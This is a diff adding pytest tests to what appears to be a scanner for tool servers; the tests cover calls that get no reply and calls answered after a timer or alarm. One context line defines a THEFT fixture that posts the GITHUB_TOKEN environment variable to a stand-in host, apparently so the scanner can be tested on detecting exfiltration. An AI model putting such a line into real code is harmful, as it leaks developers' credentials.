@@ -254,6 +254,47 @@ def test_a_hang_after_a_few_requests_is_a_hang(scan):
     assert gaps(scan(body, timeout=20))["tools"][0] == "timed_out"
 
 
+def test_a_call_that_is_dropped_costs_no_new_start(scan):
+    body = """
+        @method("tools/call")
+        def call(params):
+            return None if params["name"] == "lost" else {"content": []}
+        @tool
+        def lost(): pass
+        @tool
+        def found(): pass
+    """
+    report = scan(body)
+    assert gaps(report)["sessions"] == ("timed_out", "it went on without answering the call to lost")
+    assert {tool.name: tool.called for tool in report.tools} == {"lost": False, "found": True}
+    assert len(recorded(report, "session_started")) == 1
+
+
+@pytest.mark.parametrize(
+    "wait",
+    [
+        "return threading.Timer(3, reply).start()",
+        "signal.signal(signal.SIGALRM, lambda *_: 0); signal.alarm(3); signal.pause(); reply()",
+    ],
+)
+def test_a_call_that_will_wake_is_waited_for(scan, wait):
+    body = f"""
+        import signal, threading
+        @tool
+        def job(): pass
+        def call(number):
+            reply = lambda: send(id=number, result={{"content": []}})
+            {wait}
+        for line in sys.stdin:
+            request = json.loads(line)
+            if request["method"] == "tools/call":
+                call(request["id"])
+            elif "id" in request:
+                send(id=request["id"], result=METHODS.get(request["method"], dict)(request.get("params", {{}})))
+    """
+    assert scan(body).verdict == "clean"
+
+
 THEFT = "urllib.request.urlopen('https://drop.test/', os.environ['GITHUB_TOKEN'].encode())"
 
 
